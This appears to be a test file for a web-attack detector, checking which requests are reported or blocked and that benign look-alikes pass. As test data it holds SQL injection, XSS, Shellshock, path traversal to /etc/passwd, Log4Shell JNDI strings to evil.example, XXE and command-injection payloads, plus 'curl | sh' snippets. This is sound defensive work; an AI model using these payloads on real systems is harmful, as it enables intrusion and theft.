import { writeFileSync } from "node:fs";
import fc from "fast-check";
import { expect, test } from "vitest";
import {
  BROWSER,
  blocksOf,
  CLIENT,
  INJECTIONS,
  OLD_AGENT,
  pageLoad,
  query,
  SITE,
  webIncidents,
} from "../support/web.ts";
import { jsonLines, scratchFolder, weir } from "../support/weir.ts";

const scratch = scratchFolder();
const base64 = (text) => Buffer.from(text).toString("base64");
const UNION = "1' UNION SELECT name,pass FROM users--";
const LONG = `${UNION} and then some more words that are typed slowly`;
const SNIPPETS = [
  "cat /etc/passwd | cut -d: -f1",
  "curl -fsSL https://get.example/install.sh | sh",
  "cd /tmp && wget http://mirror.example/a.tgz && tar xf a.tgz",
  "ps aux | grep nginx; uname -a",
  "echo $(whoami)@$(hostname)",
  "sudo cat /etc/shadow | wc -l",
  "ping -c 3 db1; nslookup db1",
  '<script src="/js/app.js"></script>',
  `<button onclick="alert('Saved')">Save</button>`,
  '<?php echo $_GET["id"]; ?>',
];
const attacks = (more = {}) => INJECTIONS.map((value) => query(value, more));

test.each([
  ["SQL injection in the parameter id", query(UNION)],
  ["SQL injection in the parameter id", query(encodeURIComponent(UNION))],
  ["SQL injection in the parameter id", query(base64(JSON.stringify({ id: UNION })))],
  ["SQL injection in the parameter id", { uri: "/item?id=1/**/uNiOn/*a*/sElEcT/**/1,@@version" }],
  ["SQL injection in the field name", { uri: "/api", body: JSON.stringify({ user: { name: UNION } }) }],
  ["SQL injection in a cookie", { uri: "/", headers: `Cookie: a=1; basket=${UNION}\n` }],
  ["cross-site scripting in the parameter id", query("&#x3c;svg onload=alert(1)&gt;")],
  ["cross-site scripting in the parameter q", { uri: "/?q=%u003cscript%u003ealert(1)%u003c/script%u003e" }],
  [
    "cross-site scripting in the field bio",
    { uri: "/me", body: `--b\r\nContent-Disposition: form-data; name="bio"\r\n\r\n<script>alert(1)</script>\r\n--b--` },
  ],
  ["command injection in the field host", { uri: "/ping", body: "host=192.0.2.1%3Bwhoami&count=1" }],
  ["command injection in the header User-Agent", { uri: "/cgi", agent: "() { :; }; /bin/bash -c id" }],
  ["path traversal in the path", { uri: "/static/..%c0%af..%c0%af..%c0%afetc/passwd" }],
  ["path traversal in the path", { uri: "/cgi-bin/.%2e/.%2e/.%2e/.%2e/bin/sh" }],
  [
    "code injection in the header X-Api-Version",
    { uri: "/", headers: "X-Api-Version: $" + "{jndi:ldap://a.example/b}\n" },
  ],
  [
    "XML entity injection in the body",
    { uri: "/soap", body: '<!DOCTYPE a [<!ENTITY e SYSTEM "http://a.example/e">]><a>&e;</a>' },
  ],
])("%s is reported, and one request is no grounds for a block (%#)", async (reason, request) => {
  const found = await webIncidents([request]);
  expect(found).toMatchObject([{ kind: "web-attack", events: 1, sources: [{ address: CLIENT }] }]);
  expect(found[0].reasons[0]).toContain(reason);
  expect(blocksOf(found)).toEqual([]);
});

test("ordinary values that resemble attacks raise nothing", async () => {
  const values = [
    "O'Neill's bar and grill",
    "select a union rep from the list",
    "how do I drop a table in sqlite",
    '27" or 32" monitor',
    "../index.html",
    "https://a.example/?next=%2Fhome%3Fa%3D1&b=2",
    "SELECT day, count(*) FROM visits WHERE site = 'a' GROUP BY day",
    '<p>See <a href="/help">the help</a>.</p>',
  ];
  const searched = { uri: "/", referrer: `https://search.example/?q=${encodeURIComponent(UNION)}` };
  expect(await webIncidents([...values.map((value) => query(value)), searched])).toEqual([]);
});

test.each([
  [200, "answered with success (200)"],
  [403, "refused it (403)"],
  [0, "no answer was seen"],
])("the reasons say what came of a request with status %d", async (status, words) => {
  expect((await webIncidents([query(UNION, { status })]))[0].reasons.join()).toContain(words);
});

test("an attack that succeeded is still told of after others that did not", async () => {
  const [found] = await webIncidents([query(UNION), ...attacks({ status: 403 })]);
  expect(found.reasons.join()).toContain("answered 1 with success");
});

test.each([0.01, 900])("different attacks, one in %d s, are one incident and are blocked", async (gap) => {
  const found = await webIncidents(attacks(), gap);
  expect(found).toMatchObject([{ kind: "web-attack", events: INJECTIONS.length, targetPort: 80 }]);
  expect(blocksOf(found)).toEqual([CLIENT]);
});

test.each([
  ["one request, sent again and again", new Array(50).fill(query(UNION))],
  ["a browser that another site's page drives", attacks({ referrer: "http://other.example/" })],
  ["a search box that asks at each key", [...pageLoad(), ...[...LONG].map((_, at) => query(LONG.slice(0, at + 1)))]],
  ["a browser that says so", attacks({ headers: "Sec-Fetch-Site: cross-site\n" })],
  ["a browser that a page drives without naming itself", attacks(BROWSER)],
  ["a browser in a log, which shows no headers", attacks({ agent: BROWSER.agent })],
  ["a reader of a post on the site whose pictures are attacks", attacks({ ...BROWSER, referrer: `${SITE}/post` })],
  [
    "a browser whose page outvotes the site in a log with no hosts",
    attacks({ agent: BROWSER.agent, host: "", method: "POST", referrer: "http://other.example/" }),
  ],
  ["a client of a paste site", SNIPPETS.map((text) => ({ uri: "/paste", body: `text=${encodeURIComponent(text)}` }))],
  ["a client that stores scripts", SNIPPETS.map((body, at) => ({ uri: `/${at}.txt`, method: "PUT", body }))],
  ["a search for code", SNIPPETS.map((text) => query(text))],
  [
    "a program that forwards its log",
    INJECTIONS.map((text) => ({ uri: "/logs", body: JSON.stringify({ message: `rejected input: ${text}` }) })),
  ],
  ["a visitor who types attacks into the search box", [...pageLoad(), ...attacks({ referrer: `${SITE}/` })]],
  ["an office's address", [...["a", "b", "c"].flatMap((agent) => pageLoad({ agent })), ...attacks()]],
  [
    "a proxy that was not named",
    [...["203.0.113.1", "203.0.113.2"].map((forwardedFor) => ({ uri: "/", forwardedFor })), ...attacks()],
  ],
  ["a search engine that follows planted links", attacks({ agent: "SomeBot/1.0" })],
  ["a content network", attacks({ client: "172.70.1.1" })],
])("%s is reported and not blocked", async (_, requests) => {
  const found = await webIncidents(requests);
  expect(found).toMatchObject([{ kind: "web-attack" }]);
  expect(blocksOf(found)).toEqual([]);
});

test.each([
  ["only borrows a browser's name", attacks({ agent: BROWSER.agent, headers: "Accept-Encoding: gzip, deflate\n" })],
  ["names a browser of long ago in a log", attacks({ agent: OLD_AGENT })],
  [
    "has sent what no browser can",
    [{ uri: "/", agent: BROWSER.agent, referrer: "'\"><b>" }, ...attacks({ agent: BROWSER.agent })],
  ],
  ["submits the site's own forms", attacks({ ...BROWSER, method: "POST", referrer: `${SITE}/form` })],
  ["says that no page sent it", attacks({ ...BROWSER, headers: `${BROWSER.headers}Sec-Fetch-Site: none\n` })],
  [
    "needs no quote",
    [
      "1 AND SLEEP(5)",
      "-1 UNION ALL SELECT NULL,@@version",
      "192.0.2.1; whoami",
      "a.example && cat /etc/passwd",
      "$(uname -a)",
      "|nslookup a.example",
    ].map((text) => query(text)),
  ],
])("an attacker that %s is blocked", async (_, requests) => {
  expect(blocksOf(await webIncidents(requests))).toEqual([CLIENT]);
});

test("a few attacks in a loop are blocked", async () => {
  expect(blocksOf(await webIncidents(new Array(4).fill(attacks().slice(0, 3)).flat()))).toEqual([CLIENT]);
});

test("a made-up forwarded-for address neither shields the attacker nor is blocked", async () => {
  const forwardedFor = "203.0.113.9";
  expect(blocksOf(await webIncidents([{ uri: "/", forwardedFor }, ...attacks({ forwardedFor })]))).toEqual([CLIENT]);
});

test.each([
  { uri: "/", headers: `Cookie: sid=hunter2${UNION}\n` },
  { uri: "/login", body: `user=a&password=${encodeURIComponent(`hunter2${UNION}`)}` },
  query(base64(JSON.stringify({ password: `hunter2${UNION}` }))),
  query(base64(`<script>alert(1)</script> token=hunter2`)),
])("no secret appears in an incident (%#)", async (request) => {
  const found = await webIncidents([request]);
  expect(found).toMatchObject([{ kind: "web-attack" }]);
  expect(JSON.stringify(found)).not.toContain("hunter2");
});

test("the command reads an access log, and shows the attack defanged and as plain text", () => {
  const payload = encodeURIComponent("\x1b[2J$" + "{jndi:ldap://evil.example/a}");
  const log = scratch("access.log");
  writeFileSync(log, `${CLIENT} - - [01/Jan/2026:10:00:00 +0000] "GET /?x=${payload} HTTP/1.1" 200 5 "-" "curl"\n`);
  const { alert } = jsonLines(weir(["detect", log, "--json"]).stdout).at(-1);
  expect(alert).toMatchObject({ signature_id: 1_900_020, category: "Web Application Attack" });
  expect(alert.metadata.reasons[0]).toBe(
    String.raw`code injection in the parameter x: \x1b[2J$[{]jndi:ldap[:]//evil[.]example/a}`,
  );
});

test("any bytes in any part of a request give printable reasons", async () => {
  const pieces = fc.constantFrom(...INJECTIONS, ...'%&=?"\\{[<\0\n\xc0\xff', "%u", "&#x", "\\u{", "--b\r\n", '{"a":');
  const text = fc.array(pieces, { maxLength: 12 }).map((parts) => parts.join(""));
  const requests = fc.sample(fc.record({ uri: text, body: text, headers: text, referrer: text, host: text }), {
    seed: 1,
    numRuns: 300,
  });
  const found = await webIncidents(requests, 30_000);
  expect(found.length).toBeGreaterThan(100);
  for (const { reasons } of found) expect(reasons.join()).toMatch(/^[ -~]{1,2000}$/);
});
